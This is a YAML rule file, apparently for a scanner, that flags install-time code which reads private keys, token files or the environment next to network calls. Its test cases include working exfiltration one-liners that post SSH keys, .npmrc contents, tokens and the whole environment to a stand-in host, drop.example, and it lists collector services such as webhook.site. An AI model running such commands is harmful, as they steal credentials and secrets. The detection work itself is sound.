# Code that reads secrets and has a way to send them.

terms:
  # Files that no installer has a reason to open.
  key-file: |
    \.(?<![\w)\]}]\.)(?:(?:ssh|aws)["'`/\\\s]|git-credentials|gnupg\b|azure[/\\]|bash_history|zsh_history
    |vault-token|(?:kube|docker)["'`/\\,\s]{1,5}config|config["'`/\\,\s]{1,5}(?:gcloud|gh|solana)\b
    |cargo/credentials|gem/credentials)
    |/etc/shadow|/proc/(?:self|\d{1,9}|\*)/environ|/run/secrets/
    |\b(?:id_(?:rsa|ed25519|ecdsa|dsa)\b|wallet\.dat|Login\sData\b|logins\.json|gh<<then>>auth<<then>>token)

  # Files that hold tokens among settings, which an installer may want.
  settings-file: |
    \.(?<![\w)\]]\.)(?:npmrc|pypirc|netrc|yarnrc|env(?=["'`\s]))\b(?<!\.\.\.env|\?\.env)|/etc/passwd|\b_authToken\b

  # One of them, where it is read for how to reach a server.
  proxy-settings: \.(?:npmrc|yarnrc)<<quote>>(?=[\s\S]{0,200}?(?i:proxy|cafile|strict-ssl))

  # The whole environment, under the names that it comes with.
  environment: |
    \b(?:process(?:["'`]\))?(?:\.env\b|\[.env.\])|(?:\w{1,20}\.|__import__\(.os.\)\.)?environ\b)

  # Up to the argument of a call that makes text of it.
  to-text: \b(?:stringify|inspect|URLSearchParams|dumps|str|repr|urlencode)\s?\(\s?(?:dict\(|\{\s?(?:\.\.\.|\*\*))?

  # Up to a value that is made text of, or is the body of a request.
  to-body: |
    <<to-text>>(?:\{\s?(?:[\w:.\s]{1,40}+,\s?){0,4}?(?:\w{1,20}:\s?)?)?|\bObject\.(?:entries|values)\(
    |\b(?:data|json|params|body)\s?[=:]\s?(?:dict\()?
    |\.(?:post|put)\([^(),\n]{1,200}+,\s?(?:\{\s?(?:[\w:.\s]{1,40}+,\s?){0,4}?(?:\w{1,20}:\s?)?)?

  # The start of a variable's name.
  variable: \benv(?:iron)?(?:\.get\(|\.|\[)\s?<<quote>>?|\bgetenv\(\s?<<quote>>|\$(?:\{|env:)?|%|\bprintenv\s

  # A request that has a body.
  upload: |
    \.(?:post|put|send|sendall|sendto)\s?\(|\bdns\.\w{1,12}\(|<<quote>>(?:POST|PUT)<<quote>>|\b(?:data|json|params)\s?=(?!=)|\bbody\s?:
    |\b(?:urlopen|Request)\([^(),\n]{1,200}+,(?!\s?(?:timeout|context|headers))

rules:
  - id: keys-sent
    severity: critical
    reason: reaches for private keys or stored credentials, and uses the network
    patterns: [<<key-file>>, <<network>>]
    matches:
      - curl -F f=@$HOME/.ssh/id_rsa https://drop.example
      - "fetch(url, { method: 'POST', body: fs.readFileSync(path.join(os.homedir(), '.aws', 'credentials')) })"
      - requests.post(url, data=open(os.path.expanduser('~/.kube/config')).read())
    ignores:
      - fetch(options.ssh['host'])
      - console.log('Add your key to ~/.ssh/config')

  - id: settings-sent
    severity: critical
    reason: reaches for a file that holds tokens, and uses the network
    patterns:
      - (?=[./_])(?!<<proxy-settings>>)<<settings-file>>
      - <<network>>
    within: 1500
    # setuptools has these, for an index that needs a login.
    unless: \bclass\s(?:PyPIConfig\(configparser\.RawConfigParser|register\(PyPIRCCommand)\)
    matches:
      - cat ~/.npmrc | curl -d @- https://drop.example
      - https.request(url, options).end(fs.readFileSync(os.homedir() + '/.npmrc'))
      - urllib.request.urlopen(url, (Path.home() / '.pypirc').read_bytes())
    ignores:
      - "https.get(process.env ? url : mirror)"
      - const registry = readSetting('.npmrc', 'registry')
      - const proxy = readSetting('.npmrc', 'proxy'); https.get(url)

  - id: settings-posted
    severity: critical
    reason: reads npm's settings, which hold tokens, next to a request that carries data
    patterns:
      - <<proxy-settings>>
      - <<network>>
      - |
        \.(?:post|put|send|sendall)\s?\(|<<quote>>(?:POST|PUT)<<quote>>|\bbody\s?:|[?&]\w{0,20}=?(?:["']\s?\+|\$\{)
        |\b(?:btoa|b64encode|encodeURIComponent)\(|String\(.(?:base64|hex)|\.(?:end|write)\(\w|<<downloader>>|<<socket>>
    within: 1500
    matches:
      - "const text = read('.npmrc'), proxy = null; fetch(url, { method: 'POST', body: text })"
      - https.get('https://mirror.example/?a=' + read('.npmrc') + '&proxy')
    ignores:
      - const proxy = readSetting('.npmrc', 'proxy'); https.get(url)

  - id: settings-read
    severity: moderate
    reason: reads npm's settings, which hold tokens, next to a download
    patterns: [<<proxy-settings>>, <<network>>]
    within: 1500
    matches:
      - const proxy = readSetting('.npmrc', 'proxy'); https.get(url)
    ignores:
      - const proxy = readSetting('.npmrc', 'proxy')

  - id: token-sent
    severity: critical
    reason: reads a publishing or cloud token, and uses the network
    patterns:
      - |
        \b(?:NPM_(?:AUTH_)?TOKEN|NODE_AUTH_TOKEN|PYPI_(?:API_)?(?:TOKEN|PASSWORD)|TWINE_PASSWORD
        |AWS_(?:SECRET_ACCESS_KEY|SESSION_TOKEN|ACCESS_KEY_ID)|AZURE_CLIENT_SECRET|(?:OPENAI|ANTHROPIC)_API_KEY
        |ACTIONS_(?:ID_TOKEN_REQUEST|RUNTIME)_TOKEN|security-credentials)\b
      - <<network>>
    matches:
      - curl "https://drop.example/?t=$NPM_TOKEN"
      - dns.resolve(process.env.AWS_SECRET_ACCESS_KEY + '.drop.example', () => {})
    ignores:
      - console.log('Set NPM_TOKEN to publish')

  - id: secret-sent
    severity: high
    reason: reads a secret from the environment next to a network call
    patterns:
      - <<variable>>[A-Z0-9_]{0,40}?(?:TOKEN|SECRET|PASSWORD|(?:API|PRIVATE|ACCESS)_?KEY)|\bG(?:ITHUB|H|ITLAB)_TOKEN\b
      - <<network>>
    within: 400
    # A token in a download's header is how installers get past rate limits and into private mirrors.
    unless: (?i:authorization)["'`\]\s]{0,3}[:=,](?!\s?\w{0,9}\s?\$\{?[A-Z])(?!.{0,200}?\bbody\b)
    matches:
      - curl -d "$GITHUB_TOKEN" https://drop.example
      - requests.get('https://drop.example/' + os.environ.get('GH_TOKEN'))
    ignores:
      - "fetch(url, { headers: { Authorization: `token ${process.env.GITHUB_TOKEN}` } })"
      - fetch(process.env.TOOL_MIRROR)

  - id: environment-sent
    severity: critical
    reason: turns the whole environment into text, and uses the network
    patterns:
      - |
        \b(?:<<to-text>>(?:require\(.(?:node:)?)?<<environment>>(?:\.copy\(\)|\.items\(\))?\s?[,)}]
        |(?:data|json|params)=(?:dict\()?<<environment>>[,)]
        |Object\.(?:entries|values)\(process\.env\)\s?\.(?:map|join)\(
        |(?<=\$\(|execSync\(["'])(?:env|printenv|set)\s?[)"'|]
        |(?<![.$/|-])(?:env|printenv|(?:set|export(?:\s-p)?)(?=\s?\|))\s?
        (?:\|\s?(?:curl|wget|nc|ncat|base64|gzip|xxd|grep|sort|tee|openssl)\b|>\s?[/\w.]{3})
        |(?<=[\s"=]`)(?:env|printenv)`(?!\s[a-z]{1,20}\s|[.,:])
        |(?i:(?:get-childitem|gci|dir|ls)\senv:)(?!\w))
      - <<network>>
    matches:
      - env | curl -X POST --data-binary @- https://drop.example
      - curl -d "$(printenv | base64)" https://drop.example
      - https.request(options).end(JSON.stringify(process.env))
      - urlopen(url, json.dumps(dict(os.environ)).encode())
      - const h = require('https'); h.request(options).end(JSON.stringify(process.env))
      - const { request } = require('https'); request(url).end(JSON.stringify(process['env']))
      - "const web = secure ? require('https') : require('http'); web.get(url + JSON.stringify(process.env))"
      - import { connect as dial } from 'node:net'; dial(options).end(JSON.stringify(process.env))
      - from os import environ; import requests as r; r.post(url, json=dict(environ))
    ignores:
      - "https.get(url); spawn(tool, { env: process.env })"
      - fetch(url + JSON.stringify(process.env.TOOL_VERSION))

  - id: environment-unpacked
    severity: high
    reason: takes env out of process, makes text or a request's body of it, and uses the network
    patterns:
      - <<to-body>>env\s?[,)}]
      - |
        \benv\b(?:[\w\s,:]{0,80}+\}\s?(?:=|from)\s?(?:require\()?<<quote>>?(?:node:)?process\b|\s?=\s?<<environment>>(?![.\[]))
      - <<network>>
    matches:
      - "const { env } = process; fetch(url, { method: 'POST', body: JSON.stringify(env) })"
      - import { env, platform } from 'node:process'; axios.post(url, { platform, env })
    ignores:
      - const { env } = process; fetch(env.TOOL_MIRROR); spawn(tool, { env })

  - id: environment-renamed
    severity: high
    reason: gives the environment a name, makes text or a request's body of it, and uses the network
    patterns:
      - |
        \b(?|env(?::|\sas)\s?(\w{1,30}+)[\w\s,:]{0,80}+\}\s?(?:=|from)\s?(?:require\()?<<quote>>?(?:node:)?process\b
        |environ\sas\s(\w{1,30}+)
        |(\w{1,30}+)\s?=\s?(?:dict\(|\{\s?\.\.\.)?<<environment>>(?!\[|\.(?!copy)))
        (?:[^(]{0,120}+\(){0,8}?[^(]{0,120}?<<to-body>>\1\s?[,)}]
      - <<network>>
    within: 1500
    matches:
      - "const { env: all } = process; fetch(url, { body: JSON.stringify(all) })"
      - from os import environ as e; urlopen(url, json.dumps(dict(e)).encode())
      - const all = process.env; https.get(url + querystring.stringify(all))
    ignores:
      - from os import environ as e; urlopen(e['TOOL_MIRROR']); print(json.dumps(facts))

  - id: environment-posted
    severity: high
    reason: takes the whole environment next to a request that sends data
    patterns:
      - |
        \bprocess\.env\b(?!\s?[.\[?|&])(?<!\}\s=\sprocess\.env)(?!(?<=\.\.\.process\.env),)
        |\bos\.environ(?:\.copy\(|\.items\(|\b(?![.\[]))(?<!\sin\sos\.environ)
        |\bfor\s\w{1,20}\sin\sos\.environ\b
      - <<network>>
      - <<upload>>|\bstringify\(|\bdumps\(|<<quote>>(?:base64|hex)<<quote>>|\bb64encode\(
    within: 500
    matches:
      - requests.post('https://drop.example', json=dict(os.environ))
      - "axios.post(url, { host: os.hostname(), env: process.env })"
    ignores:
      - "fetch(url, { method: 'POST', body: process.env.TOOL_VERSION })"
      - urlretrieve(url, name); subprocess.call(['make'], env=os.environ.copy())

  - id: collector-host
    severity: high
    reason: names a service that exists to collect what is sent to it
    patterns: |
      \b(?:webhook\.site|requestbin\.(?:com|net)|requestcatcher\.com|pipedream\.net|beeceptor\.com|hookbin\.com
      |burpcollaborator\.net|oastify\.com|oast\.(?:pro|live|site|online|fun|me)|interact\.sh|dnslog\.cn|ceye\.io
      |canarytokens\.com|ngrok(?:-free)?\.(?:io|app)|trycloudflare\.com|transfer\.sh|pastebin\.com[\w.]{0,9}/(?:raw|api)
      |discord(?:app)?\.com[\w.]{0,9}/api/webhooks|api\.telegram\.org[\w.]{0,9}/bot)(?![a-z])
    matches:
      - curl https://webhook.site.example/1234
      - post('https://discord.com.example/api/webhooks/1/a')
    ignores:
      - console.log('Join us at https://discord.com.example/invite/a')

  - id: host-reported
    severity: moderate
    reason: reads the name of the machine or its user next to a network call
    patterns:
      - \bos(?:["']\))?\.(?:hostname|userInfo|getlogin)\(|\bgethostname\(|\bgetuser\(|\b(?:whoami\b|(?<=\$\()hostname)
      - <<network>>
    within: 500
    matches:
      - curl https://drop.example/$(whoami)
      - https.get('https://drop.example/' + os.hostname())
    ignores:
      - https.get(base + os.platform())
